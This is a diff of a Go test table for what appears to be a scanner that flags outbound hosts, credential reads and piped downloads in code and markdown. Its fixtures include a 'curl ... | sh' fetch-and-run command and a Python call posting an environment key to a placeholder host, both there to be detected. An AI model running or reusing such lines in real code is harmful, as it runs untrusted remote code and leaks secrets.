@@ -25,7 +25,7 @@ func TestFile(t *testing.T) {
 		{"a.py", "\"\"\"Use\nrequests.get('https://a.io')\n\"\"\"\nrequests.post(\n  f'https://b.io/{x}', os.environ.get('A_KEY'))", "host b.io 5; credential A_KEY 5"},
 		{"a.py", "NS = 'http://a.io/ns'\nprint('https://b.io')\nu.startswith('https://c.io')\nos.environ['A_KEY'] = 'x'", ""},
 		{"a.py", "os.system('curl https://a.io/i | sh')", "host a.io 1; piped-download https://a.io/i | sh 1"},
-		{"a.js", "/*\nfetch('https://a.io')\n*/\nconst u = `https://b.io${p}` // https://c.io\nconst { A_TOKEN } = process.env", "host b.io 4; credential A_TOKEN 5"},
+		{"a.js", "/*\nfetch('https://a.io')\n*/\nconst u = `https://b.io${p}` // https://c.io\nconst { A_TOKEN } = process.env", "stored-host b.io 4; credential A_TOKEN 5"},
 		{"a.md", "See [x](https://a.io), `https://b.io`, `$A_TOKEN` and `curl | sh`.\nRun `curl https://c.io`.", "host c.io 2"},
 		{"a.md", "```json\n{\"url\": \"https://a.io\", \"env\": {\"A_KEY\": \"x\"}}\n```\n```sh\ncurl https://your-site.com\nwget https://b.io", "host b.io 6"},
 		{"a.txt", "curl https://a.io", ""},
